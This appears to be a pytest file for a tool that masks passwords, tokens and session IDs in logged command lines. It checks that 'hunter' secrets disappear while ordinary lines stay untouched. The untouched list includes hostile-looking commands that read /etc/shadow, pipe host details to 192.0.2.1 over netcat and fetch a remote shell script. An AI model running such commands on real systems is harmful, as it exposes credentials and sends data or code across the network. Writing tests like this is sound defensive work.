import shlex

import pytest

from anrad.feeds.calls.effect_filter import EffectFilter
from anrad.feeds.calls.effect_rules import Touch, path_from
from anrad.feeds.calls.masking import masked_arguments

LEAKS = [
    "mysql -u app -phunter shop",
    "mysqldump --password=hunter shop",
    "mysqladmin password hunter",
    "tool --password 'hunter and more' run",
    "tool '--db-pass=a hunter' run",
    "tool -Dapi.token=hunter",
    "tool --api-key hunter",
    "env PGPASSWORD=hunter psql",
    "psql 'host=db password=hunter user=app'",
    "psql postgres://app:hunter@db/shop",
    "psql postgres://app:a/b@hunter@db/shop",
    "app user:hunter@tcp(db:3306)/shop",
    "git clone https://hunter@example.com/x.git",
    "curl 'https://example.com/?page=1&sig=hunter'",
    "curl -u app:hunter https://example.com",
    "curl --user app:hunter https://example.com",
    "curl -H 'Authorization: Bearer hunter' https://example.com",
    "curl -H 'X-Api-Key: hunter' https://example.com",
    "curl -H 'Cookie: a=b; id=hunter' https://example.com",
    """curl -d '{"user": "app", "password": "hunter"}' https://example.com""",
    "curl https://hooks.example.com/T0/B0/hunter8Kq2Zx7Lw0Pn4Vb9Rt",
    "sshpass -p hunter ssh host",
    "redis-cli -a hunter ping",
    "redis-cli AUTH hunter",
    "redis-server --requirepass hunter",
    "mosquitto_pub -u app -P hunter -t a",
    "ldapsearch -w hunter",
    "smbclient -U app%hunter //host/share",
    "openssl enc -pass pass:hunter",
    "openssl passwd -6 hunter",
    "htpasswd -b file app hunter",
    "7z a -phunter out.7z",
    "mysql -e \"create user a identified by 'hunter'\"",
    "psql -c \"alter user a password 'hunter'\"",
    "sh -c 'echo app:hunter | chpasswd'",
]
PLAIN = [
    "cat /etc/passwd /etc/shadow",
    "mkdir -p /tmp/x",
    "ssh -p 2222 app@host uptime",
    "find /srv -perm -4000 -print",
    "tool --key-file=/etc/tool/server.key --config /etc/tool.conf",
    "sh -c 'id; uname -a | nc 192.0.2.1 4444'",
    "curl -s http://192.0.2.1:8080/x.sh",
    "apt-get install python3-matplotlib-inline",
]


@pytest.mark.parametrize("line", LEAKS)
@pytest.mark.parametrize("in_shell", [False, True])
def test_a_secret_is_masked(line, in_shell):
    arguments = ("sh", "-c", f"cd /srv && {line}") if in_shell else tuple(shlex.split(line))
    masked = masked_arguments(arguments)
    assert "hunter" not in " ".join(masked)
    assert (len(masked), masked[0]) == (len(arguments), arguments[0])


@pytest.mark.parametrize("line", PLAIN)
def test_what_an_admin_needs_to_read_is_left(line):
    assert masked_arguments(tuple(shlex.split(line))) == tuple(shlex.split(line))


def test_a_url_that_is_opened_as_a_file_is_masked():
    assert "hunter" not in path_from("/srv", "ftp://app:hunter@host/x?token=hunter")


@pytest.mark.parametrize("start", ["/var/lib/php/sess_", "/tmp/sessionid", "/app/sessions/"])
def test_a_sessions_id_is_masked_and_still_counted(start):
    found = [Touch("write", f"{start}hunter2hunter2hunter2{n}") for n in range(3)]
    effects = EffectFilter().passed(found, "php", 0, 0, 0)
    assert [(e.object, e.pace) for e in effects] == [(f"{start}***", n) for n in (1, 2, 3)]
